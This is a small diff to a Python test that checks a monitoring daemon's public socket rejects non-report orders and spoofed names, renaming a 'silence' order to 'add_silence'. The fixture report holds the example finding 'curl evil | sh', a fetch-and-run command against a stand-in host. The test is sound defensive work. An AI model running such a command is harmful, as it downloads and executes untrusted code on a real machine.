@@ -162,7 +162,7 @@ def test_the_public_socket_takes_only_reports_and_believes_only_the_kernel(machi
             return json.loads(client.recv(9999))
 
     report = {"order": "report", "ok": False, "finding": {"command": "curl evil | sh"}}
-    assert "error" in ask(order="silence", glob="*", **{"for": 9999})
+    assert "error" in ask(order="add_silence", glob="*", length=9999)
     assert "error" in ask(**report, name="barkonce/store") and "error" in ask(order="report", name="x")
     assert ask(**report, name="job", user="bob") == {}
     [event] = eventually(lambda: hook.events)
